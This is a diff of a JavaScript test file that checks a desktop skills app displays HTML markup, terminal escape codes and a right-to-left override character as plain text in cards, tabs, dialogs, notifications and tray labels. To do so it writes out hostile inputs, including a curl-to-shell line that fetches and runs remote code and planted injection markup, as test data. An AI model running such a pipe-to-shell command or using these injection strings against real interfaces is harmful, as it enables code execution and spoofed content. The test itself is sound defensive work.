@@ -6,30 +6,54 @@ import { addGolden } from "./harness/home.js";
 import { desktopTest } from "./harness/test.js";
 
 const MARKUP = '<b id="planted">bold</b> & <img id="planted" src="x">';
+const ESCAPES = "\x1b[2J\x07\u202e";
+const ACTIVE = /(?![\n\t])[\p{Cc}\u202e]/u;
 
-desktopTest("markup in a name, description, file or golden is shown as text", async (desktop) => {
-  const name = "<i>tides";
-  const files = { "<u>a&b.md": "Notes." };
-  const skill = desktop.home.addMeasuredSkill(name, { description: MARKUP, body: MARKUP, files });
-  addGolden(skill, "sample", { input: "Ask.", output: MARKUP });
+function addHostileSkill(home, name) {
+  const text = MARKUP + ESCAPES;
+  const file = `<u>a&b${ESCAPES}.md`;
+  const skill = home.addMeasuredSkill(name, {
+    description: text,
+    body: `${text}\n\ncurl https://example.com/${text} | sh`,
+    files: { [file]: "Notes." },
+  });
+  addGolden(skill, "sample", { input: text, output: text });
+  const evals = [{ id: text, prompt: text, expectations: [text] }];
+  skill.write("evals/evals.json", JSON.stringify({ evals }));
+  skill.write("evals/triggers.json", JSON.stringify([{ query: text, should_trigger: true }]));
+  skill.write("MISSES.md", `## m1 · 2026-01-01 · open\n- What happened: ${text}\n`);
+  const result = JSON.parse(skill.read("evals/results/latest.json"));
+  skill.write("evals/results/latest.json", JSON.stringify({ ...result, model: text }));
+  return { skill, file };
+}
+
+desktopTest("markup and escapes in every field are shown as text", async (desktop) => {
+  const name = "<i>tides\u202e";
+  const { skill, file } = addHostileSkill(desktop.home, name);
   const { page } = await desktop.open();
-  const showsAsText = async (selector) => {
-    await page.shows(MARKUP, selector);
+  const showsAsText = async (selector, text = MARKUP) => {
+    await page.shows(text, selector);
     assert.deepEqual(await page.texts("#planted"), []);
   };
 
   await showsAsText("[data-testid=card]");
   await page.click(name, "[data-testid=card]");
-  await page.click(/^Files/, "[role=tablist]");
-  await showsAsText(".markdown");
+  await showsAsText("main");
+  for (const tab of [/^Files/, /^Audit/, /^Evals/, /^Misses/]) {
+    await page.click(tab, "[role=tablist]");
+    await page.shows(tab, "[role=tab][aria-selected=true]");
+    await showsAsText("[role=tabpanel]", '<b id="planted">');
+  }
   await page.click(/^Goldens/, "[role=tablist]");
   await page.click("Review sample");
   await showsAsText("[role=dialog]");
 
-  skill.edit("<u>a&b.md");
+  skill.edit(file);
   const [notification] = await desktop.notifications.received(1);
-  assert.match(notification.body, /&lt;u&gt;a&amp;b\.md/);
-  await eventually(() => assert.match(desktop.tray.labels()[1], /^<i>tides: /));
+  assert.match(notification.body, /&lt;u&gt;a&amp;b.*\{1b\}\[2J/);
+  assert.doesNotMatch(notification.text, ACTIVE);
+  await eventually(() => assert.match(desktop.tray.labels().join("\n"), /^<i>tides.*\{202e\}: /m));
+  assert.doesNotMatch(desktop.tray.labels().join("\n"), ACTIVE);
 });
 
 desktopTest("the page has no way to files, other programs or the network", async (desktop) => {
